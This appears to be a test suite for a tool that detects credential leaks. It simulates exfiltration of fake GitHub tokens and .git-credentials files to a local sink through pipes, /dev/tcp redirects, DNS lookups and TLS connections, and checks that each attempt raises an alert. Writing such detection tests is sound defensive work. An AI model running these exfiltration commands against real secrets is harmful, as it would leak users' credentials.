"""Each way through libc is seen."""
import os
import socket
import ssl
import threading

from programs import forms
from support import fake_token, wait_for
from watched import PROGRAMS, PYTHON, WatchedCase, needs


class Forms(WatchedCase):
    def use(self, what, form, *rest):
        self.sink.received.clear()
        self.watch(PYTHON, "-S", PROGRAMS / "forms.py", what, form, str(self.sink.port), *rest)
        return wait_for(lambda: self.sink.received, "the leak")[0]

    def test_every_read_marks(self):
        """The file is unknown until it is read, and by a link. What is sent is scrambled."""
        (self.home / "elsewhere").mkdir()
        target = self.write("elsewhere/.git-credentials", f"https://me:{fake_token()}@github.com\n")
        (self.home / "notes").symlink_to(target)
        for form in forms.READS:
            with self.subTest(form):
                self.assertIn("fhuitc", self.use("read", form, "notes"))
                alert = self.assert_caught("flow")
                self.assertEqual(alert["credtrace"]["credentials"][0]["origin"], f"file:{target}")

    def test_every_send_is_scanned(self):
        for form in forms.SENDS:
            with self.subTest(form):
                self.assertEqual(self.use("send", form), self.token)
                self.assertEqual(self.assert_caught()["destination"]["port"], self.sink.port)

    def test_every_lookup_is_scanned(self):
        for form in forms.LOOKUPS:
            with self.subTest(form):
                self.watch(PYTHON, "-S", PROGRAMS / "forms.py", "lookup", form, "0")
                self.assert_caught(exit="dns")

    def test_every_start_survives_an_emptied_environment(self):
        for form in forms.STARTS:
            with self.subTest(form):
                self.assertEqual(self.use("start", form), self.token)
                self.assertTrue(self.assert_caught()["process"]["executable"].endswith("/bash"))


class Tools(WatchedCase):
    def test_stdio(self):
        self.watch("sh", "-c", "printenv GITHUB_TOKEN | base64")
        self.assertEqual(self.assert_caught(exit="stdout")["credtrace"]["encoding"], "base64")

    def test_getenv_marks(self):
        """What is sent comes from a file, so only the lookup can make it suspect."""
        (self.home / "data").write_bytes(os.urandom(99))
        script = ("import ctypes, socket; ctypes.CDLL(None).secure_getenv(b'GITHUB_TOKEN');"
                  f"socket.create_connection(('127.0.0.1', {self.sink.port}))"
                  ".send(open('data', 'rb').read())")
        self.watch(PYTHON, "-S", "-c", script)
        self.assertEqual(self.assert_caught("flow")["rule"]["id"], "getenv-flow")

    def test_lookup(self):
        """The hosts file is the only source asked, so no query goes anywhere."""
        self.watch("sh", "-c", 'getent -s files hosts "$GITHUB_TOKEN.example.test"', status=2)
        self.assert_caught(exit="dns")

    def test_a_name_from_the_hosts_file_goes_nowhere(self):
        self.write(".git-credentials", f"https://me:{fake_token()}@github.com\n")
        self.assert_unchanged(PYTHON, "-S", "-c", "import socket; open('.git-credentials').read();"
                              "socket.gethostbyname('localhost')")

    def test_flow_crosses_a_staging_file_and_a_pipe(self):
        self.watch("bash", "-c", "printenv >staged; gzip <staged | od -An "
                   f">/dev/tcp/127.0.0.1/{self.sink.port}")
        self.assertTrue(self.assert_caught("flow")["process"]["executable"].endswith("/od"))

    def test_an_overwritten_file_carries_nothing(self):
        self.assert_unchanged("bash", "-c", "printenv >staged; echo harmless >staged; "
                              f"cat staged >/dev/tcp/127.0.0.1/{self.sink.port}")

    def test_a_watched_server_that_speaks_first_is_no_exit(self):
        self.assert_unchanged(PYTHON, "-S", "-c", """if True:
            import os, socket
            server = socket.create_server(("127.0.0.1", 0))
            if os.fork():
                for _ in range(50):
                    server.accept()[0].send(os.environb[b"GITHUB_TOKEN"])
                os.wait()
            else:
                for _ in range(50):
                    socket.create_connection(server.getsockname()).recv(99)""")


@needs("openssl")
class Tls(WatchedCase):
    def setUp(self):
        super().setUp()
        self.call("openssl", "req", "-x509", "-newkey", "ed25519", "-nodes", "-subj", "/CN=sink",
                  "-keyout", "sink.pem", "-out", "sink.pem")
        self.context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
        self.context.load_cert_chain(self.home / "sink.pem")
        self.server = self.enterContext(socket.create_server(("127.0.0.1", 0)))
        self.port = str(self.server.getsockname()[1])

    def receive(self, received):
        with self.context.wrap_socket(self.server.accept()[0], server_side=True) as peer:
            received.append(peer.makefile().read().strip())

    def assert_plaintext_seen(self, *command):
        received = []
        threading.Thread(target=self.receive, args=[received], daemon=True).start()
        self.watch(*command)
        self.assertEqual(wait_for(lambda: received, "the leak"), [self.token])
        self.assertEqual(str(self.assert_caught()["destination"]["port"]), self.port)

    def test_libraries_from_dlopen(self):
        for form in forms.TLS:
            with self.subTest(form):
                self.assert_plaintext_seen(PYTHON, "-S", PROGRAMS / "forms.py", "tls", form,
                                           self.port)

    @needs("node")
    def test_node(self):
        self.assert_plaintext_seen("node", "-e", f"""require("tls").connect({self.port},
            "127.0.0.1", {{rejectUnauthorized: false}}).end(process.env.GITHUB_TOKEN).resume()""")
